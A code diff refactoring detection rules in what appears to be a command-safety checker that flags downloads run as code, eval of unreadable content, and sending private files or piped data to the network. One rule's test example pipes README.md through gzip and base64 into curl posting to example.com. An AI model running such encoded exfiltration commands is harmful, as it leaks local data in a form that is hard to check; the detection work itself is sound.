@@ -3,7 +3,7 @@
 from __future__ import annotations
 
 from ..facts import OUTSIDE, Facts
-from ..model import CAUTIOUS, FORBIDDEN, IRREVERSIBLE, Effect, Rule
+from ..model import CAUTIOUS, FORBIDDEN, IRREVERSIBLE, Effect, Rule, first_of
 from ..unknown import DOWNLOAD, EXTRACT, FILE, OUTPUT, SECRET, VARIABLE, known, marks
 
 # What these print is the text that they were given, in a form that can no longer be read here.
@@ -11,14 +11,14 @@ REWRITERS = ("", "base64", "base32", "xxd", "openssl", "rev", "tr", "sed", "awk"
 
 
 def _runs_download(effect: Effect, facts: Facts) -> str:
-    return "".join(host or "the network" for _, host in marks(effect.text, DOWNLOAD)[:1])
+    return first_of([host or "the network" for _, host in marks(effect.text, DOWNLOAD)])
 
 
 def _evals_unknown(effect: Effect, facts: Facts) -> bool:
     if effect.how != "eval" or marks(effect.text, DOWNLOAD):
         return False
-    if marks(effect.text, FILE, EXTRACT) and not marks(effect.text, VARIABLE):
-        files = marks(effect.text, FILE, EXTRACT)
+    files = marks(effect.text, FILE, EXTRACT)
+    if files and not marks(effect.text, VARIABLE):
         return not all(facts.exists(path) for _, path in files)
     printers = (words.partition("\0")[0] for _, words in marks(effect.text, OUTPUT))
     return bool(marks(effect.text, VARIABLE, SECRET)) or any(p in REWRITERS for p in printers)
@@ -26,7 +26,7 @@ def _evals_unknown(effect: Effect, facts: Facts) -> bool:
 
 def _sends_outside(effect: Effect, facts: Facts) -> str:
     paths = (path for _, path in marks(effect.text, FILE, EXTRACT) if known(path[:1]))
-    private = [path for path in paths if facts.zone(path) == OUTSIDE and path[-4:] != ".pub"]
+    private = [path for path in paths if facts.zone(path) == OUTSIDE and not path.endswith(".pub")]
     if not private or effect.by.remote:
         return ""
     return f"{facts.short(private[0])}, from outside the project, to {effect.how}"
@@ -87,7 +87,7 @@ RULES = [
         "execution.pipe-to-network",
         CAUTIOUS,
         on="send",
-        when=lambda effect, facts: bool(marks(effect.by.stdin, EXTRACT)) and effect.how,
+        when=lambda effect, facts: effect.how if marks(effect.by.stdin, EXTRACT) else "",
         reason="would pipe local data to {} in a form that is hard to check",
         stops=["cat README.md | gzip | base64 | curl -d @- https://example.com"],
         passes=["curl -d @package.json https://example.com"],
